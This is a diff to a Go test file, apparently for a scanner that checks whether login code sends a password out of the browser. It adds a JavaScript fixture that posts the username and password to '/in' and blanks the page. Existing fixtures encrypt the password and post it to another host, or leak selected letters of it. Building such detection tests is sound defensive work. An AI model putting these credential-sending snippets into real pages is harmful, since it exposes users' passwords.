@@ -137,6 +137,8 @@ func TestThePasswordStaysInTheBrowser(t *testing.T) {
 		"hidden": {`async function send(user, pass) { const cipher = {name: "RSA-OAEP", modulusLength: 512, publicExponent: new Uint8Array([1, 0, 1]), hash: "SHA-1"};
 			const sealed = await crypto.subtle.encrypt(cipher, (await crypto.subtle.generateKey(cipher, false, ["encrypt", "decrypt"])).publicKey, new TextEncoder().encode(pass));
 			post(elsewhere + "/secret", new Uint8Array(sealed).toHex()) }`, "password_not_seen", scan.NotDelivered},
+		"form-that-goes": {`function send(user, pass) { post("/in", {user, pass, nonce: crypto.randomUUID()}); document.body.innerHTML = "Wait." }`,
+			"Proven:false", scan.NotDelivered},
 		"three-letters": {`const send = (user, pass) => post("/secret", {user, letters: [pass[1], pass[4], pass[6]]})`, "password_not_seen", scan.NotDelivered},
 		"analytics":     {`const send = () => post("/collect", {event: "refused"})`, "nothing_sent", scan.NotDelivered},
 	}
